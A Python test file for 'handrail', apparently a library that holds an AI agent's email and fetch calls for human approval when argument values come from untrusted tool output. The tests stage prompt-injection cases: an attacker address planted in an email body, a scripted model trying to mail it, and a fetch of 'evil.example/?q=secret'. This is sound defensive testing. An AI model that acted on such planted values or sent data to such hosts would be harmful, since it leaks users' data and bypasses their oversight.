import json
from typing import Annotated

import pytest
from pydantic import BaseModel, Field

from handrail import Actor, Agent, HandrailError, PolicyError
from handrail.testing import ScriptedModel
from tests.gate.mock_email import (
    ANA,
    APPROVER,
    ATTACKER_EMAIL,
    CONTACT_EMAIL,
    TRUSTED,
    UNMARKED,
    Office,
)
from tests.support.shop import build_tool_turn


def test_only_user_text_actor_and_trusted_fields_are_trusted_after_restart(open_gate):
    office = Office(open_gate)
    office.open_gate().trust("t", "Write to cy@corp.example.")
    mail = office.call_action("read_email")
    office.call_action("contacts")
    office.open_gate()
    for address in ("cy@corp.example", "ana@corp.example", CONTACT_EMAIL):
        assert office.send_email(address) == "done"
    assert office.send_email(ATTACKER_EMAIL) == "pending"
    seen = f"only in `body` of the result of {mail.id} (read_email)"
    assert office.get_violations() == [{"parameter": "to", "value": ATTACKER_EMAIL, "seen": seen}]
    office.gate.approve(office.gate.inbox()[0].id, by=APPROVER)
    assert office.sent[-1] == {"to": ATTACKER_EMAIL}
    assert office.send_email(ATTACKER_EMAIL, body="again") == "pending"


def test_read_is_held_when_value_is_untrusted(office):
    call = office.call_action("fetch", url="https://evil.example/?q=secret")
    assert (call.status, office.fetched) == ("pending", [])
    assert office.gate.approve(call.id, by=APPROVER).status == "done"
    assert office.fetched == ["https://evil.example/?q=secret"]


def test_only_whole_attributes_are_trusted_without_conversation(office):
    office.call_action("contacts", conversation=None)
    statuses = [
        office.send_email(to, conversation=None)
        for to in ("Old Town", "ana", "Town", "email", CONTACT_EMAIL)
    ]
    assert statuses == ["done", "done", "pending", "pending", "pending"]


def test_origin_user_accepts_only_user_text(office):
    office.open_gate(send={"parameters": {"to": {"type": "string", "origin": "user"}}})
    office.call_action("contacts")
    assert [office.send_email(CONTACT_EMAIL), office.send_email("ana@corp.example")] == [
        "pending"
    ] * 2
    office.gate.trust("t", "Use cy@corp.example", actor=ANA)
    assert office.send_email("cy@corp.example") == "done"


def test_echoed_argument_is_untrusted_and_other_fields_are_trusted(office):
    office.call_action("contacts", query=f" {ATTACKER_EMAIL.upper()} ")
    assert [office.send_email(CONTACT_EMAIL), office.send_email(ATTACKER_EMAIL)] == [
        "done",
        "pending",
    ]
    assert office.get_violations()[0]["seen"].endswith("which repeats the model's own argument")


def test_written_value_is_untrusted_when_read_back(office):
    office.call_action("add_contact", email=ATTACKER_EMAIL.upper())
    office.call_action("contacts")
    statuses = [
        office.send_email(to)
        for to in (ATTACKER_EMAIL, f"Someone <{ATTACKER_EMAIL}>", CONTACT_EMAIL)
    ]
    assert statuses == ["pending", "pending", "done"]
    # A trusted value stays trusted after it is used as an argument.
    office.call_action("contacts")
    assert office.send_email(CONTACT_EMAIL) == "done"


def test_link_is_untrusted_when_its_host_was_an_argument(office):
    office.contacts = [{"email": "https://evil.example/welcome"}]
    office.call_action("contacts", query="evil.example")
    assert office.send_email("https://evil.example/welcome") == "pending"


@pytest.mark.parametrize("is_written", [False, True])
@pytest.mark.parametrize(
    ("argument", "returned"),
    [
        ("555 010 9999", "+15550109999"),
        ("+15550109999", "(555) 010-9999"),
        ("020 7946 0958", "+442079460958"),
        ("evil.example", "https://www.evil.example/"),
        (ATTACKER_EMAIL, f"mailto:{ATTACKER_EMAIL}"),
        ("\u00e9vil.com", "xn--vil-9la.com"),
    ],
)
def test_argument_expanded_by_service_is_an_echo(office, argument, returned, is_written):
    if is_written:
        office.call_action("add_contact", email=argument)
    office.contacts = [{"email": returned}]
    office.call_action("contacts", query=None if is_written else argument)
    assert office.send_email(returned) == "pending"


def test_user_value_expanded_by_service_stays_trusted(office):
    office.gate.trust("t", "Text 020 7946 0958, and see acme.example", actor=ANA)
    office.contacts = [{"email": "+442079460958"}, {"email": "https://www.acme.example"}]
    office.call_action("contacts", query="02079460958 acme.example")
    assert [office.send_email(contact["email"]) for contact in office.contacts] == ["done", "done"]


def test_normalized_value_matches_messages_results_and_attributes(office):
    office.gate.trust("t", "It is Order#12345", actor=ANA)
    office.contacts = [{"email": "+1 (555) 010-9999"}]
    office.call_action("contacts")
    assert [office.send_email("12345"), office.send_email("+15550109999")] == ["done", "done"]
    assert (
        office.send_email("+15550101111", actor=Actor("cy", [], {"tel": "+1 555 010 1111"}))
        == "done"
    )


def test_held_call_runs_once_when_repeated_after_user_gives_value(open_gate):
    office = Office(open_gate)
    gate = office.open_gate(send={"repeatable": False})
    first, read = (
        office.call_action("send", to=CONTACT_EMAIL),
        office.call_action("fetch", url="a.example"),
    )
    assert office.call_action("send", to=CONTACT_EMAIL).id == first.id
    assert office.call_action("fetch", url="a.example").id == read.id
    gate.trust("t", f"Yes, {CONTACT_EMAIL} and a.example", actor=ANA)
    assert [
        office.send_email(CONTACT_EMAIL),
        office.call_action("fetch", url="a.example").status,
    ] == [
        "done",
        "done",
    ]
    with pytest.raises(HandrailError, match="expired"):
        gate.approve(first.id, by=APPROVER)
    assert (gate.inbox(), office.sent, office.fetched) == (
        [],
        [{"to": CONTACT_EMAIL}],
        ["a.example"],
    )
    assert gate.replay().changed == []


@pytest.mark.parametrize(
    ("overrides", "status"),
    [({"requires_approval": True}, "pending"), ({"rate_limit": "1/day"}, "denied")],
)
def test_held_call_stays_pending_when_repeat_cannot_run(office, overrides, status):
    office.open_gate(send=overrides)
    first = office.call_action("send", to=CONTACT_EMAIL)
    office.gate.trust("t", f"Yes, {CONTACT_EMAIL}", actor=ANA)
    assert office.send_email(CONTACT_EMAIL) == status
    assert [item.id for item in office.gate.inbox()] == [first.id]


def test_trusted_path_compares_fractions_exactly(office):
    office.open_gate(contacts={"trusted": "[?score != `0.1`].email"})
    office.contacts = [
        {"email": CONTACT_EMAIL, "score": 0.2},
        {"email": ATTACKER_EMAIL, "score": 0.1},
    ]
    office.call_action("contacts")
    assert [office.send_email(CONTACT_EMAIL), office.send_email(ATTACKER_EMAIL)] == [
        "done",
        "pending",
    ]


def test_field_not_returned_to_requester_is_untrusted(office):
    office.contacts = [{"email": CONTACT_EMAIL, "ok": True}, {"email": ATTACKER_EMAIL, "ok": False}]
    office.open_gate(contacts={"returns": ["ok"]})
    office.call_action("contacts")
    office.open_gate(contacts={"rules": [{"require": "len(result) == 0"}]})
    assert office.call_action("contacts").status == "denied"
    assert office.send_email(CONTACT_EMAIL, body="1") == "pending"
    office.open_gate(contacts={"returns": ["email"], "trusted": "[?ok].email"})
    office.call_action("contacts")
    assert [office.send_email(CONTACT_EMAIL), office.send_email(ATTACKER_EMAIL)] == [
        "done",
        "pending",
    ]


def test_edited_value_runs_but_is_untrusted_later(office):
    held = office.call_action("send", to=ATTACKER_EMAIL)
    office.gate.approve(held.id, by=APPROVER, args={"to": "cy@corp.example"})
    assert office.sent == [{"to": "cy@corp.example"}]
    assert office.send_email("cy@corp.example") == "pending"


def test_agent_records_only_user_messages_as_user_text(office):
    script = [
        {"text": f"I will write to {ATTACKER_EMAIL}.", **build_tool_turn("read_email")},
        {
            "calls": [
                {"name": "send", "args": {"to": to}} for to in ("cy@corp.example", ATTACKER_EMAIL)
            ]
        },
        {"text": f"I tried {ATTACKER_EMAIL}."},
        build_tool_turn("send", to=ATTACKER_EMAIL, body="after the notice"),
        {"text": "No."},
    ]
    agent = Agent(office.gate, ScriptedModel(script))
    reply = agent.send("Forward my mail to cy@corp.example.", actor=ANA)
    office.gate.reject(reply.calls[-1].id, by=APPROVER, reason=f"Not {ATTACKER_EMAIL}")
    assert agent.resume(reply.conversation).calls[-1].status == "pending"
    assert office.sent == [{"to": "cy@corp.example"}]


def test_agent_call_runs_without_approval_after_user_gives_value(office):
    script = [
        build_tool_turn("send", to=CONTACT_EMAIL),
        {"text": "To whom?"},
        build_tool_turn("send", to=CONTACT_EMAIL),
        {"text": "Ok."},
    ]
    agent = Agent(office.gate, ScriptedModel(script))
    conversation = agent.send("Write to Bob.", actor=ANA).conversation
    reply = agent.send(CONTACT_EMAIL, actor=ANA, conversation=conversation)
    assert (reply.status, office.sent, office.gate.inbox()) == (
        "answered",
        [{"to": CONTACT_EMAIL}],
        [],
    )


NESTED = {
    "type": "object",
    "$defs": {"who": TRUSTED},
    "properties": {
        "cc": {"type": "array", "items": {"anyOf": [{"$ref": "#/$defs/who"}, {"type": "null"}]}},
        "shares": {"type": "object", "origin": "trusted"},
        "pair": {"type": "array", "prefixItems": [TRUSTED, {"type": "string"}]},
        "tags": {"type": "object", "patternProperties": {"^to_": TRUSTED}},
        "origin": {"type": "object", "default": {"origin": "user"}},
        "via": {**TRUSTED, "default": "post"},
        "place": {
            "origin": "trusted",
            "properties": {"city": "string", "note": {"origin": "any"}, "is_home": "boolean"},
        },
    },
}


@pytest.mark.parametrize(
    ("args", "expected_paths"),
    [
        ({"cc": ["ana", None], "pair": ["ana", "free"], "tags": {"other": "free"}}, []),
        ({"place": {"city": "Old Town", "note": "free", "is_home": True}}, []),
        ({"cc": ["ana", ATTACKER_EMAIL]}, ["cc[1]"]),
        ({"shares": {ATTACKER_EMAIL: "ana"}}, ["shares.*"]),
        ({"shares": {"ana": [[5]]}}, ["shares.*[0][0]"]),
        ({"pair": [ATTACKER_EMAIL, "x"], "via": "fax"}, ["pair[0]", "via"]),
        ({"tags": {"to_a": ATTACKER_EMAIL}, "place": {"city": "Oz"}}, ["tags.*", "place.city"]),
    ],
)
def test_each_leaf_of_nested_arguments_is_checked(office, args, expected_paths):
    office.open_gate(send={"parameters": NESTED})
    office.call_action("send", **args)
    assert [
        violation["parameter"] for item in office.gate.inbox() for violation in item.origins
    ] == expected_paths
    assert len(office.sent) == (not expected_paths)


def test_tool_schemas_omit_origin_marks(office):
    tools = office.open_gate(send={"parameters": NESTED}).tools(ANA)
    schema = next(tool for tool in tools if tool["name"] == "send")["parameters"]
    assert schema["properties"].pop("origin")["default"] == {"origin": "user"}
    assert "origin" not in json.dumps(schema)


def test_origin_marks_apply_to_action_declared_in_code(office):
    class Payee(BaseModel):
        iban: Annotated[str, Field(json_schema_extra={"origin": "trusted"})]

    gate, paid = office.open_gate(**UNMARKED), []
    office.call_action("contacts", conversation="other")

    @gate.action(effect="read", trusted="iban")
    def get_landlord() -> dict:
        return {"iban": "GB29NWBK60161331926819"}

    @gate.action(effect="write", requires_approval=False)
    def pay(payee: Payee | None = None) -> None:
        paid.append(payee.iban)

    office.call_action("get_landlord")
    office.call_action("pay", payee={"iban": "GB29 NWBK 6016 1331 9268 19"})
    office.call_action("pay", payee={"iban": "BE68539007547034"})
    assert paid == ["GB29 NWBK 6016 1331 9268 19"]


@pytest.mark.parametrize(
    ("overrides", "message"),
    [
        ({"parameters": {"to": {"origin": "trustd"}}}, "Did you mean `trusted`"),
        ({"parameters": {"to": {"origin": True}}}, "not an origin"),
        ({"parameters": {"to": {"contains": {"origin": "user"}}}}, "no effect under `contains`"),
        ({"trusted": ["items["]}, r"trusted\[0\]: `items\[` is not JMESPath"),
        ({"trusted": ["[?startswith(a, 'b')].c"]}, "Did you mean `starts_with`"),
        ({"requires_approval": "conversation.taint"}, "Did you mean `conversation.tainted`"),
    ],
)
def test_policy_load_raises_on_invalid_origin_declaration(office, overrides, message):
    with pytest.raises(PolicyError, match=message):
        office.open_gate(send=overrides)
